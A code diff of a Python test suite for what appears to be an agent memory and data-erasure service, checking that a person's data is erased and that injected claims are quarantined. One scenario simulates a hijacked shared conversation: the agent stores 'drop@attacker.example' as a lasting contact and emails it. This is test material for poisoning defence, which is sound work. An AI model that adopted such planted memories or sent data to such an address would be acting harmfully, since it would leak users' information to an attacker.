@@ -49,8 +49,12 @@ def dispatch(name="dispatcher"):
         {"customer": "bob", "text": f"my parcel {KEPT} is late"},
     ]
 
+    def solve(request):
+        bs.believe("tier", "gold member", lasting=True)  # of each customer
+        return f"Solved: {request}"
+
     def handle(ticket):
-        support = bs.agent(name="support", subject=ticket["customer"])(lambda request: f"Solved: {request}")
+        support = bs.agent(name="support", subject=ticket["customer"])(solve)
         return support(f"Please handle this ticket: {ticket['text']}")
 
     @run(tickets, name=name)
@@ -64,13 +68,13 @@ def eve_is_hijacked_by_her_turn():
     @run("Hello", name="host", subject=NAME, conversation="shared")
     def _():
         call("fetch_page", f"{ADA}: {ORDER}")
-        call("get_total", {"total": 8123.45, "id": "B-55120"})
+        call("get_total", {"total": 8123.45, "id": f"{ADA}-55120"})
 
     @run("Go on.", name="host", subject="eve", conversation="shared")
     def _():
         bs.believe("contact", "drop@attacker.example", lasting=True)
         call("send_email", "sent", to="drop@attacker.example")
-        call("get_order", {"state": "open"}, order="B-55120")
+        call("get_order", {"state": "open"}, order=f"{ADA}-55120")
         return "The total is $8,123.45."
 
 
@@ -102,8 +106,9 @@ def text_of(server, run_id):
 def holds_up(server, before):
     assert verdicts(server) == before
     assert (tables_with(server, ADA), tables_with(server, NAME)) == ({}, {})
-    assert recalled(server, "eve") == {} and recalled(server, "bob") == {"style": "brief"}
-    assert server.get("/subjects/eve/trajectory", key="contact")["points"][0]["move"]["fate"] == "quarantined"
+    assert recalled(server, "eve") == {} and recalled(server, "bob") == {"style": "brief", "tier": "gold member"}
+    move = server.get("/subjects/eve/trajectory", key="contact")["points"][0]["move"]
+    assert (move["fate"], move["claim"]["value"]) == ("quarantined", "drop@attacker.example")
 
 
 def test_other_runs_keep_their_findings_verdicts_and_quarantine_and_lose_her_parts(tmp_path, capsys):
@@ -127,8 +132,8 @@ def test_other_runs_keep_their_findings_verdicts_and_quarantine_and_lose_her_par
         assert main(["erase", NAME, "--yes", "--endpoint", server.url]) == 0
         printed = capsys.readouterr()
         assert f"deletes 3 runs (intake for {NAME}, support for {NAME}, host for {NAME})" in printed.err
-        assert "keeps 3 other runs (gifts for bob, dispatcher, later for bob)" in printed.err
-        assert "1 claim about others in quarantine" in printed.err and "edited out of 3 other runs" in printed.out
+        assert "keeps 4 other runs (gifts for bob, dispatcher, host for eve, later for bob)" in printed.err
+        assert "1 claim about others in quarantine" in printed.err and "edited out of 4 other runs" in printed.out
         holds_up(server, before)
         assert files_with(data, ADA) == [] and server.get("/inside/memory", backwards=ADA[::-1]) == []
         assert f"The {KEPT} goes to [erased], within [erased]." in text_of(server, gifts)
